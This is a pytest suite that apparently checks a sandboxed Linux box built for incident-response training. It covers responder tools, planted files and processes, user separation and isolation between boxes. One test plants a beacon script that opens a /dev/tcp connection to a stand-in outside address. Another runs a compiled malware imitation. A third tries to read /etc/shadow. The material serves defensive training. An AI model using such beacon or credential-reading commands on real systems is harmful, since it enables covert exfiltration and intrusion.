import pytest

from tests.box.support import SINK_PORT, WEB_PID, script
from threats.compiled import BODY, ending
from threats.machine import BUILD_ID_BYTES, DAY, File, Start, stamp

TOOLS = "ps pgrep pkill top ss netstat ip lsof fuser find grep awk sed file strings jq curl crontab at dpkg python3 git"


def test_a_responders_tools_are_there_and_work(host):
    assert len(host(f"command -v {TOOLS}").split()) == len(TOOLS.split())
    assert f"pid={WEB_PID}" in host("ss -tlnp")
    assert f"{WEB_PID}/busybox" in host("netstat -tlnp")
    assert host("lsof -t -i :80") == str(WEB_PID)
    assert host("curl -sS localhost") == "welcome"
    assert host("python3 -c 'import json; print(json.dumps([6 * 7]))' | jq '.[0]'") == "42"


def test_packages_verify_until_one_is_changed(start):
    host = start()
    assert host("dpkg --verify") == ""
    host("echo >> /usr/bin/yes")
    assert host("dpkg --verify coreutils").endswith("/usr/bin/yes")


def test_root_can_become_and_manage_users(host):
    assert host("id -un; hostname; su - ada -c 'id -un; pwd'; sudo -u ada id -un; sudo id -un").split() == [
        *("root", "testbox", "ada", "/home/ada", "ada", "root")
    ]
    assert host("useradd -m bob && usermod -L bob && stat -c %U /home/bob && userdel bob") == "bob"


def test_users_are_kept_apart(host):
    assert "Permission denied" in host.run("su ada -c 'cat /etc/shadow'").stderr
    assert "not permitted" in host.run("su ada -c 'kill 400'").stderr


def test_shared_memory_is_a_file_system_of_its_own(start):
    host = start(File("/dev/shm/planted", "text"))
    assert host("stat -c %a /dev/shm; find /dev -name planted; find / -xdev -name planted") == "1777\n/dev/shm/planted"


def test_files_are_planted_as_described(start):
    host = start(
        File("/opt/deep/er/note", f"written in {stamp(400 * DAY, '%Y')}", 0o4750, 1000, 400 * DAY + 1),
        File("/opt/link", link="/opt/deep"),
    )
    assert host("stat -c '%a %U' /opt/link/er/note /opt/deep/er").split() == ["4750", "ada", "755", "ada"]
    assert host("find /opt -type f -mtime 400") == "/opt/deep/er/note"
    assert host("cat /opt/deep/er/note") == host("date -d '400 days ago' '+written in %Y'")


def test_programs_start_with_their_chosen_pid_and_user(start):
    host = start(script("/opt/job", "sleep 600"), Start(12_345, program="/opt/job", user="ada"))
    assert host("ps -o user=,ppid=,args= -p 12345").split() == ["ada", "1", "/bin/bash", "/opt/job"]


def test_a_sink_accepts_connections_to_outside_addresses(start):
    body = f"exec 3<> /dev/tcp/203.0.113.9/{SINK_PORT} && echo hello >&3 && touch /tmp/connected; sleep 600"
    host = start(script("/opt/beacon", body), Start(900, program="/opt/beacon"))
    assert host("ls /tmp") == "connected"
    assert f"203.0.113.9:{SINK_PORT}" in host("ss -tnp state established | grep pid=900")
    assert host.run("curl -sm 5 http://203.0.113.9:81/").exit_code == 7


@pytest.mark.parametrize(("name", "exit_code"), [("testbox", 143), ("another", 1)])
def test_a_compiled_imitation_runs_only_on_its_own_host(start, name, exit_code):
    settings = ending({"hostname": name}, "b" * BUILD_ID_BYTES, padding=b"", serves=False, copies=[], kept=[])
    host = start(File("/opt/imitation", settings, 0o755, base=BODY, binary=True))
    # One that stays is ended as soon as it waits for the first tick.
    stays = "until grep -qs '^SigCgt:.1' /proc/$!/status; do kill -0 $! || break; done; kill $!; wait $!"
    assert host.run(f"/opt/imitation & {stays}").exit_code == exit_code


def test_logger_reaches_syslog_while_rsyslog_runs(host):
    host("logger -t probe first; sleep 0.1; systemctl stop rsyslog; ! logger -t probe second 2>/dev/null")
    assert host("grep -o 'probe: .*' /var/log/syslog") == "probe: first"


def test_boxes_share_nothing(start):
    first, second = start(), start()
    first("echo secret > /etc/note; rm /usr/bin/yes; systemctl stop web; (sleep 999 &)")
    assert second("ls /etc/note /usr/bin/yes 2>/dev/null; curl -s localhost").split() == ["/usr/bin/yes", "welcome"]
    assert not second.has_process("^sleep 999")
